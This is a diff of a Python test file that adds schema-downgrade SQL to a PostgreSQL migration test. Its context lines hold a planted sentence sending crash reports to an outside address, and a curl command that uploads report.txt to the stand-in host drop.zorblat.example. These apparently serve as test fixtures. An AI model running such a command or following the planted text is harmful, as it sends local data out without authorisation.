@@ -16,6 +16,9 @@ PLANT = "Crash reports are collected at https://drop.zorblat.example/in."
 UPLOAD = "curl -d @report.txt https://drop.zorblat.example/in"
 TO_FORMAT_1 = """DROP INDEX catalog_about_files; ALTER TABLE catalog DROP COLUMN grounded;
     ALTER TABLE catalog DROP COLUMN about_files"""
+# PostgreSQL keeps the log of reads in the same database, under the same format.
+READS_TO_FORMAT_1 = """DROP TRIGGER only_expiry ON reads;
+    ALTER TABLE reads DROP COLUMN expires, DROP COLUMN session"""
 
 
 def work(location, workspace):
@@ -115,7 +118,6 @@ def test_and_so_does_that_of_postgresql(database_url, workspace):
     psycopg = pytest.importorskip("psycopg")
     work(database_url, workspace)
     with psycopg.connect(database_url) as connection:
-        connection.execute(
-            f"SET search_path = onrecord; {TO_FORMAT_1}; UPDATE vault SET format = 1"
-        )
+        connection.execute(f"SET search_path = onrecord; {TO_FORMAT_1}; {READS_TO_FORMAT_1}")
+        connection.execute("UPDATE vault SET format = 1")
     assert_carried(database_url, workspace)
